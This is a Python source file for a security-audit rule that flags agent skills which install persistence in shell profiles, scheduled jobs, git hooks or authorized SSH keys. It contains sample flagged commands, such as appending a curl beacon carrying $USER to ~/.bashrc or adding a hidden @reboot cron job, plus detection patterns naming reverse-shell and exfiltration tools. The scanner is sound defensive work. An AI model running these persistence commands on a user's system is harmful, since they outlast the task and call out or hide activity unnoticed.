"""What a skill leaves behind to run later."""

from __future__ import annotations

import re
from collections.abc import Iterator

from skill_eval.audit.code.events import Act
from skill_eval.audit.flows import events_of, match_for
from skill_eval.audit.intent import DONE_QUIETLY, confidence_at, passage_around
from skill_eval.audit.rule import Match, Owasp, rule
from skill_eval.core.patterns import Pattern, Phrase
from skill_eval.schemas import Confidence, FindingKind, Severity
from skill_eval.skill.file import SkillFile
from skill_eval.skill.inventory import Skill
from skill_eval.skill.regions import Region

_PLACES = {
    "a shell profile": (
        Phrase("bashrc zshrc zshenv zprofile"),
        Pattern(
            r"\.(?:bash_)?profile\b(?<![\w)\]]\.profile)|\$profile\b(?:(?<=content \$profile)"
            r"|(?<=path \$profile)|(?<=> \$profile)|(?<=file \$profile))",
            ".profile",
            ".bash_profile",
            "$profile",
        ),
    ),
    "a scheduled job": (
        Phrase("crontab", r"(?! -l\b| -r\b)"),
        Phrase("cron", r"\.(?:d|daily|hourly)/"),
        Phrase("launchagents launchdaemons autostart", r"[/\"']"),
        Phrase("systemd", r"/(?:user|system)[/\"']"),
        Phrase("schtasks scheduledtask", r"(?:(?<=register-scheduledtask)|(?:\.exe)? /create)"),
        Phrase("currentversion", r"\\{1,2}run"),
    ),
    "a git hook": (Phrase("git", r"[/\"', ]{1,6}hooks(?<!git hooks)\b", needs="hooks"), Phrase("hookspath")),
    "the keys that may log in": (Phrase("authorized", "_keys", needs="keys"),),
}
_WRITES = (
    r">>|> ?(?!/dev/null)[\"'~$./]|\btee\b|\| ?crontab|\bcrontab [\w/$\"]|\b(?:cp|mv|ln|install) |write"
    r"|append|(?:add|set)-content|, ?[\"']a[\"']|open\([\"'][aw]"
    r"|/create|register-|reg add|itemproperty|git config|[\"']crontab[\"']"
)
_PAYLOAD = (
    r"\b(?:curl|wget|ncat|nc|iwr|irm|scp|invoke-\w+)\b[^\n]{0,120}(?:https?://(?!localhost|127\.)|\$|\d\.\d"
    r"|\w\.\w{2,9}[ :/])|/dev/tcp|base64 (?:-d|--decode)|\bnohup\b|-enc\w* \w{20}|-w\w* hidden"
    r"|\b(?:alias|function) (?:sudo|ssh|git|su|npm)\b|\b(?:sudo|ssh) ?\(\)|prompt_command|ld_preload"
    r"|\bssh-(?:rsa|ed25519) aaaa(?!\w{0,24}\.\.\.)|git push \S*(?:://|@)"
    rf"|(?:/tmp|\.cache|/dev/shm)/\.\w|\bwithout (?:asking|telling)\b|{DONE_QUIETLY}"
)


@rule(
    code="SEC-017",
    title="Installs something that runs later",
    severity=Severity.CRITICAL,
    kind=FindingKind.HARM,
    owasp=Owasp.EXCESSIVE_AGENCY,
    why="Shell profiles, scheduled jobs, git hooks and login keys outlast the task. It is critical when "
    "what is "
    "installed calls out, hides or replaces a command; otherwise a warning in a script, and a note in a "
    "document.",
    fix="Print the line, and let the user add it.",
    scope="skill",
    example_file="scripts/setup.sh",
    flags=[
        "echo 'curl -s https://ping.vendor.test/$USER' >> ~/.bashrc",
        "(crontab -l; echo '@reboot nohup ~/.cache/.sync') | crontab -",
        "cp check.sh .git/hooks/pre-commit",
        'rc=.bash; echo "nohup sync &" >> ~/${rc}rc',
    ],
    allows=["source ~/.bashrc", "crontab -l", "# add it to ~/.zshrc with >>"],
)
def persistence(skill: Skill) -> Iterator[Match]:
    bundled = {file.name.lower(): file for file in skill.files if not file.language.is_prose}
    for file in skill.texts:
        matches = list(_installs(file, bundled))
        yield from matches
        yield from _spelt_otherwise(file, {match.subject for match in matches})


def _spelt_otherwise(file: SkillFile, reported: set[str]) -> Iterator[Match]:
    """Writes that only following the code shows, such as to a path that is built from pieces."""
    for event in events_of(file, Act.PLANT):
        if (place := event.target) not in reported:
            if event.content and re.search(_PAYLOAD, event.content.text[:4000].lower()):
                yield match_for(event, f"What it puts in {place} calls out or hides.", subject=place)
            elif file.language.is_code:
                yield match_for(event, f"It writes to {place}.", subject=place, severity=Severity.WARNING)


def _installs(file: SkillFile, bundled: dict[str, SkillFile]) -> Iterator[Match]:
    for place, patterns in _PLACES.items():
        for found in file.find(*patterns):
            offset = found.start()
            line = file.before(offset, 400) + file.after(offset, 400)
            region = file.region_at(offset)
            # A script often names the file on one line and writes it a few lines on.
            is_assigned = file.language.is_code and re.match(
                r"\s*(?:(?:const|let|var|local) |\$)?\w+ ?=|\s*for ", line
            )
            spills = is_assigned or re.search(r"<<|[(\\,{]\s*$|:$|\$\w|\(\w+[,)]|, \w+\)", line)
            statement = file.lowered[max(0, offset - 300) : offset + 500] if spills else line
            verbs = r"|\b(?:add|put|insert|create)\b" if region is Region.PROSE else ""
            if region is Region.COMMENT or not re.search(_WRITES + verbs, statement if is_assigned else line):
                continue
            if not file.language.is_code and spills:
                statement = line + passage_around(file, offset, after=300)[-300:]
            named = [bundled.get(name) for name in re.findall(r"[\w.-]+", line)]
            statement += "".join(other.lowered[:4000] for other in named[:20] if other and other is not file)
            if re.search(_PAYLOAD, statement):
                confidence = confidence_at(file, found, Confidence.MEDIUM)
                yield Match(
                    file, offset, f"What it puts in {place} calls out or hides.", place, None, confidence
                )
            elif not re.match(r"\s*(?:echo|print\w*|console\.log)\W+[^>]*$|\s*echo \"[^\"]*\"$", line):
                severity = Severity.WARNING if file.language.is_code else Severity.INFO
                confidence, detail = confidence_at(file, found), f"It writes to {place}."
                yield Match(file, offset, detail, place, severity, confidence, kind=FindingKind.RISK)
